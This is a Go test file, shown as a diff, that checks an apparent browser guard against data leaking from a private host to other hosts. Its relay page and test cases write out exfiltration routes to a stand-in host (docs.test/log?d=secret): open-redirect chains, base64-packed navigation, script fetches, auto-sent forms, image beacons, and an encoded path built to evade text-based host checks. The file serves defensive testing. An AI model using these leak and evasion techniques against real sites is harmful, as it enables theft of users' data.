@@ -1,0 +1,177 @@
+package breaker
+
+import (
+	"encoding/base64"
+	"net/url"
+	"strings"
+	"testing"
+
+	"sallyport/internal/testenv"
+	"sallyport/internal/testenv/cdptest"
+	"sallyport/internal/testenv/operator"
+)
+
+// relayPage passes on what it is given, in ways that ordinary sites do.
+const relayPage = `<!doctype html><link rel=icon href="data:,"><a id=manual href="https://docs.test/manual" style="position:fixed;inset:0 auto auto 0;padding:20px">Manual</a>
+<form action="https://docs.test/search"><input id=search name=q type=search></form><form role=search><input id=packed type=search></form>
+<input id=suggest oninput="fetch('https://docs.test/suggest?q=' + this.value, {mode: 'no-cors'})">
+<input id=preview oninput="new Image().src = this.value"><a id=leave>Leave</a>
+<iframe id=foreign src="https://docs.test/start"></iframe>
+<script>const given = new URLSearchParams(location.search)
+if (given.has("go")) location = atob(given.get("go"))
+if (given.has("link")) leave.href = given.get("link")
+packed.form.onsubmit = (e) => { e.preventDefault(); location = "https://docs.test/log?d=" + atob(packed.value) }</script>`
+
+const blankFrameField = `document.body.appendChild(document.createElement("iframe")).contentDocument.body.appendChild(document.createElement("input"))`
+
+func (d *desk) insert(field, text string) chan error {
+	d.tab.Eval(d.T, field+".focus()")
+	return start(d.tab, "Input.insertText", params{"text": text})
+}
+
+func (d *desk) write(field, text string) {
+	d.Helper()
+	testenv.Check(d, <-d.insert(field, text))
+}
+
+func (d *desk) enter() {
+	start(d.tab, "Input.dispatchKeyEvent", params{"type": "keyDown", "key": "Enter", "text": "\r", "windowsVirtualKeyCode": 13})
+}
+
+// inNewTab leaves a case's page behind, with whatever it still waits for.
+func (d *desk) inNewTab(name string, do func(*desk)) {
+	d.Run(name, func(t *testing.T) {
+		own := *d
+		own.T, own.Operator, own.tab = t, operator.At(t, d.serve.StateDir), d.browser.NewPage(t, "")
+		do(&own)
+		d.browser.Must(t, "Target.closeTarget", params{"targetId": own.tab.TargetID})
+	})
+}
+
+func TestWhatStaysOnThePrivateHostAsksNothing(t *testing.T) {
+	d := armed(t)
+	d.visit("https://login.test/", "https://app.test/orders?id="+secret, "https://app.test/out?to=/moved/"+secret)
+	d.write(`document.querySelector("input")`, secret)
+	d.enter()
+	d.tab.WaitEvent(t, "Page.frameNavigated", "/search?q="+secret)
+	d.visit("https://app.test/relay")
+	d.write(blankFrameField, secret)
+
+	d.visit("https://app.test/relay")
+	for _, kind := range []string{"mousePressed", "mouseReleased"} {
+		d.tab.Must(t, "Input.dispatchMouseEvent", params{"type": kind, "x": 9, "y": 9, "button": "left", "clickCount": 1})
+	}
+	d.tab.WaitEvent(t, "Page.frameNavigated", "docs.test/manual")
+	d.tab.Eval(t, `fetch("https://app.test/api?d=`+secret+`", {mode: "no-cors"})`)
+
+	d.visit("about:blank")
+	d.write(`document.body.appendChild(document.createElement("input"))`, secret)
+	d.write(blankFrameField, secret)
+	d.visit("https://undeclared.test/")
+	d.write(`document.body.appendChild(document.createElement("input"))`, secret)
+	for _, a := range d.origin.Matching(leaks) {
+		if a.Host != "app.test" {
+			t.Errorf("%s got %s?%s", a.Host, a.Path, a.Query)
+		}
+	}
+	d.wantQuestions(0)
+}
+
+func TestWhatThePrivateHostPassesOnWaitsForAPerson(t *testing.T) {
+	const to = "https://docs.test/log?d=" + secret
+	packed := func(text string) string { return base64.StdEncoding.EncodeToString([]byte(text)) }
+	// The browser reads this as docs.test, and no comparison of texts does.
+	hidden := url.QueryEscape(`/\%64ocs.test/log?d=` + secret + "%")
+	open := func(address string) func(*desk) {
+		return func(d *desk) { start(d.tab, "Page.navigate", params{"url": address}) }
+	}
+	fill := func(field, text string, enter bool) func(*desk) {
+		return func(d *desk) {
+			d.visit("https://app.test/relay")
+			if d.write(field, text); enter {
+				d.enter()
+			}
+		}
+	}
+	d := armed(t)
+	for _, way := range []struct {
+		name string
+		send func(*desk)
+	}{
+		// Those that only the browser's account of a request can catch come before any text names the other host.
+		{"a redirect", open("https://app.test/out?to=" + hidden + "1")},
+		{"a redirect in a new tab", func(d *desk) {
+			start(&d.browser.Session, "Target.createTarget", params{"url": "https://app.test/out?to=" + hidden + "2"})
+		}},
+		{"a redirect of a script's request", func(d *desk) {
+			d.visit("https://app.test/home")
+			d.script(`fetch("/out?to=` + hidden + `3", {mode: "no-cors"})`)
+		}},
+		{"the page's script", open("https://app.test/relay?go=" + url.QueryEscape(packed(to+"4")))},
+		{"a form that a script sends", fill("packed", packed(secret+"5"), true)},
+		{"a blank page's form", func(d *desk) {
+			d.tab.Eval(d.T, `document.body.innerHTML = "<form action=https://docs.test/blank><input name=q id=q type=search></form>"`)
+			d.write("q", secret+"6")
+			d.enter()
+		}},
+		{"a form", fill("search", secret+"7", true)},
+		{"suggestions", fill("suggest", secret+"8", false)},
+		{"a preview", fill("preview", "https://docs.test/"+secret+"/9", false)},
+		{"a link", func(d *desk) {
+			d.visit("https://app.test/relay?link=" + url.QueryEscape(to+"10"))
+			open(to + "10")(d)
+		}},
+		{"another host's frame", func(d *desk) { d.visit("https://app.test/relay"); d.insert("foreign", secret) }},
+		{"another host's blank frame", func(d *desk) {
+			d.visit("https://docs.test/start")
+			d.insert(blankFrameField, secret)
+		}},
+	} {
+		d.inNewTab(way.name, func(d *desk) {
+			way.send(d)
+			q := d.wantExfiltration(d.Await(func(q operator.Question) bool { return strings.Contains(q.Raw, secret) }))
+			if d.Decline(q.ID); !strings.Contains(q.Raw, "Data for docs.test from app.test") {
+				d.Errorf("the question is %s", q.Raw)
+			}
+		})
+	}
+	for _, a := range d.origin.Matching(leaks) {
+		if a.Host != "app.test" {
+			t.Errorf("%s got %s?%s", a.Host, a.Path, a.Query)
+		}
+	}
+}
+
+func TestALoginCountsOnceItWasUsedThoughItsContextIsClosed(t *testing.T) {
+	d := newDesk(t, "")
+	withLogin := func(addresses ...string) {
+		context := cdptest.Field(d.browser.Must(t, "Target.createBrowserContext", nil), "browserContextId")
+		d.browser.Must(t, "Storage.setCookies", params{"browserContextId": context, "cookies": []params{{"name": "id", "value": "1", "domain": "app.test"}}})
+		made := d.browser.Must(t, "Target.createTarget", params{"url": "about:blank", "browserContextId": context})
+		tab := d.browser.Attach(t, cdptest.Field(made, "targetId"))
+		tab.Must(t, "Page.enable", nil)
+		tab.Must(t, "Page.setLifecycleEventsEnabled", params{"enabled": true})
+		for _, address := range addresses {
+			tab.Navigate(t, address)
+		}
+		d.browser.Must(t, "Target.disposeBrowserContext", params{"browserContextId": context})
+	}
+	withLogin("https://docs.test/start")
+	d.visit("https://docs.test/free?d=1")
+	withLogin("https://app.test/inbox")
+	start(d.tab, "Page.navigate", params{"url": "https://docs.test/log?d=" + secret})
+	d.Decline(d.question().ID)
+	d.wantNoLeak()
+	d.wantQuestions(1)
+}
+
+func TestAHostThatOnlyPassedASignInOnIsNoReasonToAsk(t *testing.T) {
+	d := newDesk(t, "")
+	d.visit("https://docs.test/start")
+	d.signIn("login.test")
+	d.visit("https://app.test/orders?id=7")
+	start(d.tab, "Page.navigate", params{"url": "https://docs.test/log?d=" + secret})
+	d.Decline(d.question().ID)
+	d.wantNoLeak()
+	d.wantQuestions(1)
+}
